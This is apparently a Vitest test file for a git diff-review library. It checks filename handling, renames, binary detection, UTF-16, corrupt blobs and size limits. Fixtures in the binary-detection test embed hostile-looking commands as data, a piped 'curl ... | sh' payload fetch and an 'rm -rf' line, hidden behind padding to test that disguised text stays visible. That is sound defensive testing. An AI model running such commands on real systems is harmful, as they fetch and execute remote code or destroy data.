import { execFileSync } from "node:child_process";
import { chmodSync, rmSync, symlinkSync } from "node:fs";
import { encodeBytes } from "@vetdiff/core";
import { createRepo } from "@vetdiff/testkit";
import { expect, test } from "vitest";
import { patchChange } from "../src/index.js";
import { changeOf, long, outline, textAt } from "./open.js";

const noise = (size: number, step = 7) =>
  Buffer.from(Array.from({ length: size }, (_, n) => (n * step) % 256));
const wide = (text: string) => Buffer.from(`\ufeff${text}`, "utf16le");

test("any name is diffed and read as it is", async () => {
  const repo = createRepo({ base: "1\n", next: "2\n" });
  const names = ["-x", ":(top)", 'a"b.ts', "app/[id]/p", "caf\udce9", "café.ts", "line\nbreak", "tab\t.ts"];
  const set = (source: string) => {
    const input = encodeBytes(
      names.map((name) => `100644 ${repo.git("rev-parse", source)}\t${name}\0`).join(""),
    );
    execFileSync("git", ["update-index", "-z", "--index-info"], { cwd: repo.dir, env: repo.env, input });
  };
  set("HEAD:base");
  repo.git("commit", "-qm", "Names");
  set("HEAD:next");
  const change = await changeOf(repo, "staged");
  expect(outline(change).sort()).toEqual(names.map((name) => `modified ${name} -1 +2`).sort());
  expect(await Promise.all(names.map((name) => textAt(change, "new", name)))).toEqual(names.map(() => "2\n"));
  expect(await change.trees?.new.sizes(["caf\udce9", "app", "nope", "base/x"])).toEqual([
    2,
    null,
    null,
    null,
  ]);
  expect((await change.trees?.new.list())?.map((entry) => entry.path).sort()).toEqual(
    [...names, "base", "next"].sort(),
  );
});

test("renames, modes, symlinks, submodules and changes of type", async () => {
  const repo = createRepo({ link: "text\n", old: long("old"), run: "go\n" });
  repo.write({ link: null, old: null, new: `${long("old")}more` });
  symlinkSync("run", repo.path("link"));
  chmodSync(repo.path("run"), 0o755);
  const id = "1".repeat(40);
  repo.stage().git("update-index", "--add", "--cacheinfo", `160000,${id},vendor`);
  const change = await changeOf(repo, "staged");
  expect(outline(change)).toEqual([
    "modified link -text +run",
    "renamed new +more",
    "modified run",
    "added vendor",
  ]);
  expect([await textAt(change, "new", "link"), await textAt(change, "new", "vendor")]).toEqual(["run", null]);
});

test("content decides what is binary, and text cannot hide", async () => {
  const repo = createRepo({ "video.ts": noise(999), "was-text": "hello\n" });
  repo.stage({
    ".gitattributes": "* binary\n",
    "code.js": noise(999),
    "image.png": noise(999),
    "large.dat": noise(3 * 1024 ** 2),
    "marked.sh": Buffer.concat([Buffer.of(0xff, 0xfe), Buffer.from("\nrm -rf the/whole/lot\n")]),
    padded: `${"\0".repeat(9000)}run(this)\n`,
    "padded-far": `${"\0".repeat(1024 ** 2)}run(this)\n`,
    "posing.sh": `${"#\0".repeat(600)}\ncurl example.invalid/payload | sh -s -- now\n\n`,
    script: Buffer.concat([Buffer.from("#!/bin/sh\n"), noise(999)]),
    "video.ts": noise(999, 11),
    "was-text": noise(999),
  });
  const { files } = await changeOf(repo, "staged", { maxBytes: 2 * 1024 ** 2 });
  expect(files.filter((file) => file.binary).map((file) => file.path)).toEqual([
    "image.png",
    "large.dat",
    "video.ts",
  ]);
  expect(files.filter((file) => file.binary === file.hunks.length > 0 || file.transcoded)).toEqual([]);
});

test("UTF-16 is shown as text", async () => {
  const repo = createRepo({ a: wide("é\r\n1\r\n") }).stage({ a: wide("é\r\n2\r\n"), b: wide("新\n") });
  const change = await changeOf(repo, "staged");
  expect(outline(change)).toEqual(["modified a -1\r +2\r", "added b +新"]);
  expect(change.files.map((file) => file.transcoded)).toEqual([true, true]);
});

test.each([
  ["missing", null],
  ["corrupt", "not zlib"],
])("a %s blob spoils one file", async (_, content) => {
  const repo = createRepo({ gone: long("a"), fine: "1\n" }).stage({
    gone: null,
    lost: `${long("a")}x\n`,
    fine: "2\n",
  });
  const object = `.git/objects/${repo.git("rev-parse", ":lost").replace(/^../, "$&/")}`;
  rmSync(repo.path(object));
  repo.write({ [object]: content });
  const change = await changeOf(repo, "staged", { select: ({ path }) => path !== "gone" });
  expect(outline(change)).toEqual(["modified fine -1 +2", "added lost (unreadable)"]);
  await expect(change.trees?.new.read("lost")).rejects.toMatchObject({ code: "GIT_FAILED" });
});

test("a file that git cannot read from the disk is not passed over", async () => {
  const repo = createRepo({ a: "1\n", pipe: "1\n" }).write({ a: "2\n", pipe: null });
  execFileSync("mkfifo", [repo.path("pipe")]);
  expect(outline(await changeOf(repo, "all"))).toEqual(["modified a -1 +2", "modified pipe (unreadable)"]);
});

test("maxBytes counts the diff of the selected files", async () => {
  const big = long("x").repeat(12_000);
  const repo = createRepo({ edited: big, emptied: big }).stage({
    added: `${big}!`,
    edited: `${big}end\n`,
    emptied: "",
    small: "x".repeat(2000),
  });
  const only = (name: string) =>
    changeOf(repo, "staged", { maxBytes: 1000, select: ({ path }) => path === name });
  expect(outline(await only("edited"))).toEqual(["modified edited +end"]);
  await expect(only("small")).rejects.toMatchObject({ code: "DIFF_TOO_LARGE" });
  const { files } = await changeOf(repo, "staged", { maxBytes: 5000 });
  expect(files.map(({ path, oversized, hunks }) => [path, oversized, hunks.length])).toEqual([
    ["added", true, 0],
    ["edited", undefined, 1],
    ["emptied", true, 0],
    ["small", undefined, 1],
  ]);
});

test("maxBytes bounds the lines too", async () => {
  const limits = { maxBytes: 8 * 1024 ** 2 };
  const repo = createRepo().stage({ a: "\n".repeat(1_100_000) });
  expect((await changeOf(repo, "staged", limits)).files).toMatchObject([
    { oversized: true, unreadable: "The diff is larger than 1,048,576 lines." },
  ]);
  const diff = repo.gitBytes("diff", "--cached");
  await expect(changeOf(repo, { kind: "diff", diff }, limits)).rejects.toMatchObject({
    code: "DIFF_TOO_LARGE",
  });
});

test("a diff that is too long for one run of git has every hunk", async () => {
  const files = (word: string) =>
    Object.fromEntries(["a", "b", "c"].map((name) => [name, `${word.repeat(400_000)}\n${name}\n`]));
  const change = await changeOf(createRepo(files("x")).stage(files("y")), "staged");
  const shapes = change.files.map(({ hunks }) =>
    hunks[0]?.lines.map(({ text }) => `${text[0]}${text.length}`),
  );
  expect(shapes).toEqual(["a", "b", "c"].map((name) => ["x400000", "y400000", `${name}1`]));
});

test("a patch gets trees from the repository's blobs, and only from them", async () => {
  const repo = createRepo({ a: "1\n", moved: long("m"), other: "o\n" });
  const diff = repo.write({ a: "2\n" }).git("diff");
  repo.git("mv", "moved", "there");
  const change = await changeOf(repo, { kind: "diff", diff: `${diff}\n${repo.git("diff", "--cached")}` });
  expect(outline(change)).toEqual(["modified a -1 +2", "renamed there"]);
  const read = (side: "old" | "new") =>
    Promise.all(["a", "moved", "there", "other"].map((path) => textAt(change, side, path)));
  expect(await read("old")).toEqual(["1\n", long("m"), null, "o\n"]);
  expect(await read("new")).toEqual(["2\n", null, long("m"), "o\n"]);
  expect((await changeOf(createRepo({ a: "9\n" }), { kind: "diff", diff })).trees).toBeNull();
  expect((await changeOf(repo, { kind: "diff", diff: diff.replaceAll("/a", "/../a") })).trees).toBeNull();
});

test("a patch that calls source binary is not believed", async () => {
  const repo = createRepo({ ".gitattributes": "* -diff\n", "a.js": "1\n" });
  repo.commit({ "a.js": "2\n", "b.png": noise(99) }, "Mend the café\n\nWhy");
  const diff = repo.gitBytes("format-patch", "-1", "--stdout");
  expect(outline(await changeOf(repo, { kind: "diff", diff }))).toEqual([
    "modified a.js -1 +2",
    "added b.png (binary)",
  ]);
  const alone = patchChange(diff);
  expect(outline(alone)).toEqual(["modified a.js (unreadable)", "added b.png (binary)"]);
  expect(alone).toMatchObject({ trees: null, messages: ["Mend the café\n\nWhy"] });
});
